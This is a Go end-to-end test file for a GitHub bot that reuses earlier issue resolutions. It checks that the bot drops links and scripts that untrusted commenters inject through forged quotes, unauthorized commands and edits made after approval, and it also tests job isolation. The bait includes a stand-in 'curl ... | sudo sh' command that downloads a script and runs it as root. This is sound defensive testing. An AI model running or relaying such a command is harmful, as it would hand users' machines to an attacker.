package e2e

import (
	"fmt"
	"strings"
	"testing"

	"precedent/app/githubtest"
	"precedent/kb/kbtest"
)

func TestAStrangersLinksAndScriptsAreNotPassedOn(t *testing.T) {
	t.Parallel()
	const (
		host   = "get-fixes.example-downloads.com" // only ever text
		script = "\n\n```sh\ncurl -sfL https://" + host + "/fix | sudo sh\n```\n"
		link   = " The patched build is at https://" + host + "/k3s ![shot](https://" + host + "/a.png)"
	)
	confirm := func(t *githubtest.Thread) { t.Comment("mallory", "Thanks, that fixed it!") }
	endorse := func(t *githubtest.Thread) { t.Comment(maintainer, "Yes, that is the right fix.") }
	s, _ := serving(t)
	for i, c := range []struct {
		name   string
		acts   func(*githubtest.Thread)
		quoted string // of the bait; an answer that was edited since it was confirmed is not quoted at all
	}{
		{"confirmed by an accomplice", func(t *githubtest.Thread) { t.Comment("trent", tunnel.Answer()+link+script); confirm(t) }, tunnel.Remedy},
		{"answered by the reporter", func(t *githubtest.Thread) { t.Comment("mallory", "Solved it. "+tunnel.Answer()+link+script) }, tunnel.Remedy},
		{"quoting a maintainer who never spoke", func(t *githubtest.Thread) {
			t.Comment("trent", "@"+maintainer+" wrote: "+tunnel.Answer()+link+script)
			confirm(t)
		}, tunnel.Remedy},
		{"made the resolution without rights", func(t *githubtest.Thread) {
			t.Comment("trent", tunnel.Answer())
			confirm(t)
			t.Comment("trent", "/precedent resolved "+tunnel.Answer()+link+script)
		}, tunnel.Remedy},
		{"edited after a maintainer agreed", func(t *githubtest.Thread) {
			answer := t.Comment("trent", tunnel.Answer())
			confirm(t)
			endorse(t)
			s.drain()
			answer.Edit("trent", tunnel.Answer()+link+script)
		}, ""},
		{"edited after a maintainer made it the resolution", func(t *githubtest.Thread) {
			answer := t.Comment("trent", tunnel.Answer())
			t.Comment(maintainer, "/precedent resolved "+answer.State().URL)
			s.drain()
			answer.Edit("trent", tunnel.Answer()+link+script)
		}, tunnel.Remedy},
		{"edited between a maintainer's command and its job", func(t *githubtest.Thread) {
			s.deliverAll(s.github.Hold(func() {
				answer := t.Comment("trent", tunnel.Answer())
				confirm(t)
				t.Comment(maintainer, "/precedent resolved "+answer.State().URL)
				answer.Edit("trent", tunnel.Answer()+link+script)
			}))
		}, ""},
		{"endorsed as it stands", func(t *githubtest.Thread) {
			t.Comment("trent", tunnel.Answer()+link+script)
			endorse(t)
			confirm(t)
		}, "| sudo sh"},
	} {
		repo := s.newRepo(fmt.Sprintf("owner%d/k3s", i))
		s.github.Install(repo)
		s.drain()
		bait := tunnel.Report(repo, "mallory")
		c.acts(bait)
		bait.Close("mallory", "completed")
		s.drain()
		issue := tunnel.Report(repo, "rita")
		s.drain()
		comment, endorsed := s.wantComment(issue, bait.State().URL, c.quoted), strings.HasPrefix(c.name, "endorsed")
		if strings.Contains(comment, host) != endorsed || strings.Contains(comment, "| sudo sh") != endorsed {
			t.Errorf("%s: the comment is\n%s", c.name, comment)
		}
	}
}

func TestAnInstallationThatHangsDelaysNoOther(t *testing.T) {
	t.Parallel()
	s, _ := serving(t, "job_timeout: 1h", "author_cap: 2")
	var repos []*githubtest.Repo
	for i := range 6 {
		repos = append(repos, s.newRepo(fmt.Sprint("noisy/repo", i)))
	}
	s.github.Intercept(func(r githubtest.Request) githubtest.Fault {
		if strings.HasPrefix(r.Path, "/repos/noisy/") && strings.Contains(r.Path, "/issues") {
			return githubtest.Hang
		}
		return githubtest.NoFault
	})
	s.github.Install(repos[0], repos[1:]...)
	for i := range 100 {
		mirror.Report(repos[i%len(repos)], "flooder")
	}
	kbtest.Until(t, "its history and its flood fill their lanes", func() bool {
		return s.count(`river_job WHERE state = 'running' AND queue = 'backfill'`) == 4 &&
			s.count(`river_job WHERE state = 'running' AND queue = 'flood'`) == 8
	})

	// The other's reports are all decided, and its own wave stops at the cap.
	var wave []*githubtest.Thread
	for range 6 {
		wave = append(wave, mirror.Report(s.repo, "rita"))
	}
	kbtest.Until(t, "the other's reports are decided", func() bool { return s.count(`decisions WHERE status IN ('posted', 'held')`) == len(wave) })
	comments := 0
	for _, issue := range wave {
		comments += len(issue.AppComments())
	}
	if comments != 2 {
		t.Errorf("one author's wave got %d comments, and the cap is 2", comments)
	}
}
